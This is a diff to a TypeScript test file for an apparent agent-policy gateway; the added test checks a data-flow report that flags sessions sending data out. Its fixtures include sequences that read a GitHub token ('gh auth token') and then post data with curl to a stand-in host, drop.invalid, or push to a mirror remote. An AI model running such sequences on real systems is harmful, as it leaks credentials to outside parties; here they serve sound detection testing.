@@ -8,6 +8,7 @@ import { parse } from 'yaml';
 import { makeFolder } from '../support/files.js';
 import { connectMcp, openGateway, serveFixture } from '../support/mcp.js';
 import { cliJson, launchCli } from '../support/processes.js';
+import { PERMIT_ALL } from '../support/requests.js';
 import { callIn, pushSessionRules } from '../support/session-rules.js';
 import { openWorkspace, type Stack } from '../support/stack.js';
 
@@ -43,8 +44,8 @@ describe('a timeline', () => {
     await expect.poll(async () => (await timeline.page()).items).toHaveLength(5);
     const first = await timeline.page({ limit: 2 });
     expect([...first.items, ...(await timeline.page({ cursor: first.nextCursor })).items]).toMatchObject([
-      { id: marking.id, marks: [{ label: 'private', policyId: 'payroll' }] },
-      { marks: [{ label: 'curious', observed: true }] },
+      { id: marking.id, marks: expect.arrayContaining([{ label: 'private', policyId: 'payroll' }]) },
+      { marks: expect.arrayContaining([{ label: 'curious', policyId: 'glance', observed: true }]) },
       { redact: ['personalData'] },
       { outcome: 'approval_required', approvalId },
       { kind: 'clearing', label: 'private', by: 'reviewer', reason: 'Sample data.' },
@@ -111,6 +112,47 @@ it('drafts a composite tool from gateway calls, which is served only once an adm
   await (await connectMcp(second.url, sdkIn('triage'))).call('say');
   await expect.poll(() => reviewer.client.sessions.draft(id).catch(String)).toContain('Name the gateway');
   expect((await reviewer.client.sessions.draft(id, { gateway: second.name })).composite.steps).toHaveLength(1);
+});
+
+it('reports what the data-flow pack would have held, by rule, principal and destination', async () => {
+  const own = await openWorkspace();
+  await own.admin.pushPolicies('all', PERMIT_ALL);
+  const run = async (who: string, session: string, commands: string[]) => {
+    for (const id of commands) {
+      const request = { principal: { type: 'Client', id: who }, action: 'run_command', session };
+      expect((await own.admin.decide({ ...request, resource: { type: 'Command', id } })).outcome).toBe('allow');
+    }
+  };
+  const exposed = ['gh issue view 1', 'gh auth token'];
+  await run('ada', 'ordinary', ['gh issue view 1', 'npm test', 'git push origin fix']);
+  await run('ada', 'first', [...exposed, 'curl -d x https://Drop.invalid/a', 'git push mirror fix']);
+  await run('bob', 'second', [...exposed, 'curl -d y https://drop.invalid:8443/b']);
+  const { client, token } = await own.keyFor('reviewer');
+  await expect.poll(async () => (await client.sessions.report()).seen).toEqual({ sessions: 3, calls: 10 });
+
+  const report = await client.sessions.report();
+  const [first, second] = report.sessions.map(({ id }) => id);
+  expect(report).toMatchObject({
+    held: { sessions: 2, calls: 3 },
+    rules: [{ name: 'data-flow.send', calls: 3, sessions: 2 }],
+    principals: [
+      { name: 'ada', calls: 2 },
+      { name: 'bob', calls: 1 },
+    ],
+    destinations: [
+      { name: 'drop.invalid', calls: 2, sessionIds: [second, first] },
+      { name: 'git remote mirror', calls: 1 },
+    ],
+    sessions: [
+      { name: 'first', calls: 2 },
+      { name: 'second', calls: 1 },
+    ],
+    truncated: false,
+  });
+  const { stdout } = await launchCli(['session', 'report', '--since', '1h'], own.cliEnv(token)).ended;
+  expect(stdout).toContain('3 of 10 calls, in 2 of 3 sessions.');
+  const none = { sessions: 0, calls: 0 };
+  expect(await client.sessions.report({ until: '2020-01-01T00:00:00Z' })).toMatchObject({ seen: none, held: none });
 });
 
 describe('the SDK', () => {
